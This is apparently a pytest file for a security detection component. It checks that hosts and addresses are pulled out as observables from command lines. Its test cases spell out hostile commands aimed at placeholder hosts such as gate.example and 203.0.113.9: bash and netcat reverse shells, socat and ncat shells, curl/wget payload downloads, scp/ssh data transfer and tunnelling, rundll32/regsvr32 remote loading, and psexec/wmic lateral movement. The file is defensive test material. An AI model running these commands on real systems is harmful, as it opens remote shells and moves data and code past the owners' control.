"""Hosts that a command names without a URL are observables, and its files and options are not."""

import pytest

from agent.detection.evidence import traces_of
from tests.support.history import snapshots_of
from tests.support.stories import Story


def hosts_in(command):
    story = Story("desk.corp.example", windows=not command.startswith(("bash", "sh ")))
    story.run(command, through_shell=False)
    traces = traces_of(snapshots_of(story.events)[-1])
    return " ".join(f"{one.value}:{one.detail}".rstrip(":") for one in traces if one.kind in ("domain", "address"))


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("bash -c 'bash -i >& /dev/tcp/Gate.example/4444 0>&1'", "gate.example"),
        ("bash -c 'exec 5<>/dev/udp/203.0.113.9/53'", "203.0.113.9:53"),
        ("sh -c 'cat f | sh -i 2>&1 | nc -w 3 203.0.113.9 4444 > f.txt'", "203.0.113.9:4444"),
        ("sh -c 'sudo ncat --ssl -e /bin/sh gate.example 443'", "gate.example"),
        ("sh -c 'socat exec:sh tcp4-connect:gate.example:80'", "gate.example"),
        ("sh -c 'openssl s_client -quiet -connect gate.example:443'", "gate.example"),
        ("sh -c 'curl -so a.sh gate.example/a; wget -O b.sh 203.0.113.9/b'", "gate.example 203.0.113.9"),
        ("sh -c 'curl -O gate.example/a.sh'", "gate.example"),
        ("sh -c 'scp -i key.pem a.tgz eve@gate.example:/in'", "gate.example"),
        ("sh -c 'ssh -i key.pem -R 80:localhost:22 eve@gate.example cat a.txt'", "gate.example"),
        ("sh -c 'dig @203.0.113.8 +short txt a.example'", "a.example 203.0.113.8:53"),
        ("""python -c "s.connect(('gate.example',4444))" """, "gate.example"),
        ("powershell -c New-Object Net.Sockets.TCPClient('203.0.113.9', 4444)", "203.0.113.9:4444"),
        ("cmd /c nslookup -q=txt a.example 203.0.113.8 | findstr Name", "a.example 203.0.113.8:53"),
        (r"rundll32 \\gate.example@SSL\DavWWWRoot\a.dll,Run", "gate.example"),
        (r"regsvr32 /i:\\203.0.113.9@8080\a\b.sct", "203.0.113.9:8080"),
        (r"cmd /c copy a.exe \\10.0.0.7\C$\a.exe & psexec \\files cmd", "10.0.0.7:445 files"),
        ("wmic /node:10.0.0.7 process list", "10.0.0.7"),
        ("schtasks /create /s files /tn a /tr b.exe", "files"),
        ("tool client 203.0.113.9:8080", "203.0.113.9:8080"),
        ("bash -c 'echo > /dev/tcp/localhost/80; nc -lvp 4444; nc $HOST 80; ping -c 1 127.0.0.1'", ""),
        (r"cmd /c type \\.\pipe\a \\?\C:\a \\DESK\C$\a \\127.0.0.1\C$\a C:\\Windows\\a.txt \\wsl$\a", ""),
        (r"wmic /node:localhost /namespace:\\root\SecurityCenter2 path AntiVirusProduct", ""),
        ("tool --host a.txt Version=4.0.0.0 nc.log", ""),
    ],
)
def test_hosts_in_a_command(command, expected):
    assert hosts_in(command) == expected
